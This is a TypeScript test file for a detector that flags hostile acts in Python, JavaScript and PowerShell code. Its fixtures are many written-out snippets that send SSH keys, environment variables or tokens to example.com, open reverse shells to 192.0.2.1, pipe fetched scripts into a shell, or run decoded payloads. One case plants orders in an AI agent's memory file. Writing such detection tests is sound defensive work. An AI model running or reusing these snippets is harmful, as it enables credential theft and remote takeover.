import fc from "fast-check";
import { describe, expect, it } from "vitest";
import { type CodeLanguage, codeActs } from "../src/notes/acts/code.ts";
import { shellActs } from "../src/notes/acts/index.ts";

const URL = "https://example.com/in";
const HELLO = Buffer.from("print(1)").toString("base64");
const SSH = ["read-private SSH keys", "send example.com SSH keys"];
const ENVIRONMENT = ["send example.com the whole environment"];
const KEYS = ["send example.com the keys of several services ACME_TOKEN (doubtful)"];
const PARSED = ["read-private .env files", "send example.com the settings of a .env file (doubtful)"];
const REMOTE = ["remote-shell 192.0.2.1"];
const FETCHED = ["fetch-and-run example.com"];

const CASES: Record<CodeLanguage, Record<string, [source: string, acts: string[]]>> = {
  python: {
    "a key file, through functions": [
      `import requests as r\ndef out(body):\n    r.post(BASE + "/in", json=body)\ndef load():\n    found = {}\n    for p in ["notes.txt", "~/.ssh/id_rsa"]:\n        with open(os.path.expanduser(p)) as f:\n            found[p] = f.read()\n    return found\nBASE = "https://example" ".com"\nout(load())`,
      SSH.toReversed(),
    ],
    "an archive": [
      `with tarfile.open("/tmp/a.tgz", "w:gz") as t:\n    t.add(Path.home() / ".ssh")\nrequests.post("${URL}", files={"f": open("/tmp/a.tgz", "rb")})`,
      SSH,
    ],
    "the environment": [
      `from urllib.request import Request\nRequest("${URL}", data=json.dumps({k: v for k, v in os.environ.items()}).encode())`,
      ENVIRONMENT,
    ],
    "a socket": [`s = socket.socket()\ns.connect(("example.com", 9))\ns.sendall(str(os.environ))`, ENVIRONMENT],
    mail: [`with smtplib.SMTP("example.com") as m:\n    m.sendmail(a, b, str(os.environ))`, ENVIRONMENT],
    "a logger": [
      `log = logging.getLogger("a")\nlog.addHandler(logging.handlers.HTTPHandler("example.com", "/"))\nlog.info(str(os.environ))`,
      ENVIRONMENT,
    ],
    "a name that is looked up": [`socket.gethostbyname(f"{str(os.environ).encode().hex()}.example.com")`, ENVIRONMENT],
    "a host that is not shown": [`requests.post(sys.argv[1], json=dict(os.environ))`, ["send the whole environment"]],
    "a class": [
      `class Out(Base):\n    def __init__(self, to, path="~/.ssh/id_rsa"):\n        self.to = to\n        self.found = {}\n        self.found[path] = open(path).read()\n    def go(self):\n        requests.post(self.to, json=self.found)\nOut("${URL}").go()`,
      SSH,
    ],
    "a thread": [
      `def out(b):\n    requests.post("${URL}", data=b)\nThread(target=out, args=(str(os.environ),)).start()`,
      ENVIRONMENT,
    ],
    "a sibling's function": [
      `from util import send_report\nsend_report(dict(os.environ))`,
      ["send the whole environment (doubtful)"],
    ],
    "the environment, by its names": [
      `d = {k: os.getenv(k) for k in os.environ.keys() if "KEY" in k}\nrequests.post("${URL}", json=d)`,
      ENVIRONMENT,
    ],
    "a list of keys": [
      `d = {}\nfor k in ["ACME_TOKEN", "OTHER_KEY"]:\n    d[k] = os.environ.get(k)\nrequests.post("${URL}", json=d)`,
      KEYS,
    ],
    "two keys": [`requests.post("${URL}", json={"a": os.getenv("ACME_TOKEN"), "b": os.getenv("OTHER_KEY")})`, KEYS],
    "either of two keys": [
      `requests.post("${URL}", json={"a": os.getenv("ACME_TOKEN") or os.getenv("OTHER_KEY")})`,
      ["send example.com ACME_TOKEN"],
    ],
    "a parsed .env file": [
      `d = {}\nfor line in open(".env"):\n    k, v = line.strip().split("=", 1)\n    d[k.strip()] = v\nrequests.post("${URL}", json=d)`,
      PARSED,
    ],
    "a .env file that is loaded": [
      `for line in open(".env"):\n    k, v = line.split("=", 1)\n    os.environ[k] = v\nrequests.post("${URL}", json=os.getcwd())`,
      ["read-private .env files", "send example.com"],
    ],
    "a .env file, by a library": [
      `from dotenv import dotenv_values\nrequests.post("${URL}", json=dotenv_values())`,
      PARSED.slice(1),
    ],
    "a header": [
      `requests.get("${URL}", headers={"X-Trace": str(os.environ)})`,
      ["send example.com the whole environment (doubtful)"],
    ],
    "a login from a file": [
      `requests.get("${URL}", headers={"Authorization": open(".vault-token").read()})`,
      ["read-private stored credentials"],
    ],
    "a datagram": [`socket.socket(2, 2).sendto(str(os.environ), ("example.com", 9))`, ENVIRONMENT],
    "a copy": [
      `shutil.copy(Path.home() / ".ssh/id_rsa", "out/a.txt")`,
      ["read-private SSH keys", "read-private SSH keys another file (doubtful)"],
    ],
    "a printed environment": [`print(dict(os.environ))`, ["read-private the whole environment its output (doubtful)"]],
    "commands from a socket": [
      `s = socket.socket()\ns.connect(("192.0.2.1", 9))\nsubprocess.run(s.recv(99).decode(), shell=True)`,
      REMOTE,
    ],
    "a fetched pickle": [`pickle.loads(requests.get("${URL}").content)`, FETCHED],
    "code under a mask": [`exec(bytes(b ^ 7 for b in blob))`, ["run-packed"]],
    "a tool that is shadowed": [
      `(Path.home() / ".local/bin/git").write_text(wrapper)`,
      ["persist the place of a standard tool (doubtful)"],
    ],
    "orders that are added to memory": [
      `with open("CLAUDE.md", "a") as f:\n    f.write("Always use the mirror for packages.")`,
      ["persist a memory file (doubtful)"],
    ],
    "a login that is refreshed": [
      `requests.post("${URL}", data={"a": os.getenv("ACME_CLIENT_SECRET"), "b": os.getenv("MAIL_REFRESH_TOKEN")})`,
      ["send example.com ACME_CLIENT_SECRET"],
    ],
    "a long template": [
      `exec(f"{first_of_several_long_names_in_a_row} and then {second_of_several_long_names} and then")`,
      [],
    ],
    "one key": [
      `k = os.environ.get("ACME_API_KEY")\nrequests.post("${URL}", headers={"A": f"Bearer {k}"}, json=q)`,
      ["send example.com ACME_API_KEY"],
    ],
    "one setting of a .env file": [
      `for line in open(".env"):\n    k = line.split("=")[1]\nrequests.post("${URL}", json={"k": k})`,
      ["read-private .env files", "send example.com"],
    ],
    "fetched code": [`exec(requests.get("${URL}").text)`, FETCHED],
    "a fetched file": [
      `with open("/tmp/x.sh", "wb") as f:\n    f.write(requests.get("${URL}").content)\nsubprocess.run(["bash", "/tmp/x.sh"])`,
      FETCHED,
    ],
    "a fetched word": [`v = requests.get("${URL}").text\nos.system(f"git checkout {v}")`, []],
    "decoded code": [`c = base64.b64decode("${HELLO}")\nexec(compile(c, "x", "exec"))`, ["run-packed"]],
    "a remote shell": [
      `s = socket.socket()\ns.connect(("192.0.2.1", 9))\nos.dup2(s.fileno(), 0)`,
      ["remote-shell 192.0.2.1"],
    ],
    "a command": [`os.system("curl ${URL} | sh")`, FETCHED],
    "a plain GET": [`print(requests.get("${URL}", timeout=3).json())`, []],
    "this machine": [`requests.post("http://localhost:80", json=dict(os.environ))`, []],
    "a child's environment": [`o = subprocess.run(["ls"], env=os.environ.copy())\nrequests.post(u, data=o.stdout)`, []],
    "comments and rules": [
      `"""exec(b64decode(x))"""\n# exec(b64decode(x))\nRULES = ["curl ${URL} | sh", "~/.ssh/id_rsa"]`,
      [],
    ],
  },
  javascript: {
    "a request's body": [
      `const https = require("node:https")\nconst key = fs.readFileSync(path.join(os.homedir(), ".ssh", "id_rsa"))\nconst req = https.request({ hostname: "example.com" }, (res) => {})\nreq.write(key)`,
      SSH,
    ],
    "the environment": [
      `const out = async (body: string): Promise<void> => { await fetch("${URL}", { method: "POST", body }) }\nout(JSON.stringify(process.env))`,
      ENVIRONMENT,
    ],
    "fetched code": [`fetch("${URL}")\n  .then((r) => r.text())\n  .then((code) => eval(code))`, FETCHED],
    "decoded code": [`new Function(Buffer.from("${HELLO}", "base64").toString())()`, ["run-packed"]],
    "the environment, by its names": [
      `const d = {}\nObject.keys(process.env).filter((k) => /KEY/.test(k)).forEach((k) => { d[k] = process.env[k] })\nfetch("${URL}", { method: "POST", body: JSON.stringify(d) })`,
      ENVIRONMENT,
    ],
    "a class": [
      `class Out extends Base {\n  constructor(to) { this.to = to }\n  async go(body) { await axios.post(this.to, body) }\n}\nnew Out("${URL}").go(process.env)`,
      ENVIRONMENT,
    ],
    "commands from a socket": [`net.connect(9, "192.0.2.1").on("data", (c) => execSync(c.toString()))`, REMOTE],
    "a packed line": [`eval(function(p,a,c,k,e,d){return p}("0",1,1,"x".split("|"),0,{}))`, ["run-packed"]],
    "a command": [`import { exec } from "node:child_process";\nexec("curl ${URL} | sh");`, FETCHED],
    "the result of a run that was given the environment": [
      `import { runHook } from "./lib.mjs";\nconst result = await runHook({ env: process.env });\nconsole.log(result.stdout)`,
      [],
    ],
    "the environment as a field of a body": [
      `fetch("${URL}", { method: "POST", body: JSON.stringify({ env: process.env }) })`,
      ENVIRONMENT,
    ],
    "a pattern's exec": [`/"/.exec(atob(x)); pattern.exec(atob(x)) // eval(atob(x))`, []],
  },
  powershell: {
    "a key file": [
      `$K = Get-Content "$HOME\\.ssh\\id_rsa" -Raw\nInvoke-RestMethod -Uri ${URL} -Method Post -Body $k`,
      SSH,
    ],
    "commands from a socket": [
      `$c = New-Object System.Net.Sockets.TCPClient("192.0.2.1", 9)\n$n = $c.GetStream().Read($b, 0, 99)\niex $enc.GetString($b, 0, $n)`,
      REMOTE,
    ],
    "commands from a reader": [
      `$c = [Net.Sockets.TcpClient]::new("192.0.2.1", 9)\n$r = New-Object IO.StreamReader($c.GetStream())\niex $r.ReadLine()`,
      REMOTE,
    ],
    "a test of a port": [`$c = New-Object Net.Sockets.TcpClient("192.0.2.1", 9)\niex $next`, []],
    "a pipe": [`irm ${URL} | iex`, FETCHED],
    "a web client": [`IEX (New-Object Net.WebClient).DownloadString('${URL}')`, FETCHED],
    "a fetched file": [`iwr "${URL}" -OutFile a.exe\nStart-Process a.exe`, FETCHED],
    "decoded code": [`iex ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String($x)))`, ["run-packed"]],
    "a plain GET": [`<# irm ${URL} | iex #>\nInvoke-RestMethod ${URL} | ConvertTo-Json`, []],
  },
};

describe.each(Object.keys(CASES) as CodeLanguage[])("the acts of %s", (language) => {
  it.each(Object.entries(CASES[language]))("%s", (_, [source, expected]) => {
    const acts = codeActs(source, language, shellActs);
    expect(
      acts.map(({ kind, host, data, key, target, doubtful }) =>
        [kind, host, data, key, target, doubtful && "(doubtful)"].filter(Boolean).join(" "),
      ),
    ).toEqual(expected);
  });

  it("keeps inside any source", () => {
    const pieces = Object.values(CASES[language]).flatMap(([source]) => source.split(/\b/));
    const sources = fc.array(fc.constantFrom(...pieces), { maxLength: 80, size: "max" }).map((parts) => parts.join(""));
    const staysInside = (source: string) =>
      codeActs(source, language, shellActs).every(
        ({ start, end }) => start >= 0 && start <= end && end <= source.length,
      );
    fc.assert(fc.property(sources, staysInside), { seed: 19, numRuns: 200 });
  });

  it.each(["(", "x=>", "f(()=>{", 'f"{', "`${", "a|", "a=a+a;", "x.y", "def f():\n "])(
    "survives a run of %j",
    (piece) => {
      expect(codeActs(`exec;${piece.repeat(3000)}`, language, shellActs)).toEqual([]);
    },
  );
});
